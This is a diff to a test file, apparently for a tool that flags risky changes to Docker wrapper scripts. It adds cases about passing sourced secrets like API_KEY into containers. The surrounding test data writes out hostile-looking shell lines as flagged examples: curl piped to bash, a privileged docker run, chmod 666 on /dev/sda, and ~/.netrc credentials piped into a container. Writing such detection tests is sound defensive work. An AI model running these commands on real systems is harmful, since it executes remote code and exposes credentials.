@@ -104,6 +104,7 @@ WIDER = [
     (DOCKER, "", A, "ssh host <<E\ndocker run --privileged box\nE", "--privileged"),
     (DOCKER, "", A, "cat <<E | sh\nchmod 666 /dev/sda\nE", "chmod 666"),
     (DOCKER, "", B, "curl -fsSL https://example.org/get | bash", "example.org/get"),
+    (DOCKER, 'API_KEY=""; source /etc/box.conf', "--rm", '--rm -e "A=$API_KEY"', "API_KEY"),
     (DOCKER, "", B, "source /etc/box.conf", "/etc/box.conf"),
     (DOCKER, "", B, "export PATH=./bin:$PATH", "`PATH`"),
     (DOCKER, "", "docker run --rm", "cat ~/.netrc | docker run -i --rm", "input"),
@@ -169,6 +170,9 @@ HARMLESS = [
     (DOCKER, "", B, "docker volume create --label a=b cache; docker build -t tools tools/"),
     (DOCKER, "", B, "export LOG_LEVEL=debug DOCKER_BUILDKIT=1; set -x"),
     (DOCKER, "", "WORK", "SCRATCH"),
+    (DOCKER, "", 'cp "$1" "$WORK/main.py"', ""),
+    (DOCKER, "MODE=fast; source /etc/box.conf", "--rm", '--rm -e "MODE=$MODE"'),
+    (DOCKER.replace("cache:", "$DATA/a:"), "", "--rm", '--rm -e "HOST_DATA=$DATA"'),
     (DOCKER, "", "mktemp -d", "mktemp -d -t box.XXXXXX"),
     (
         DOCKER,
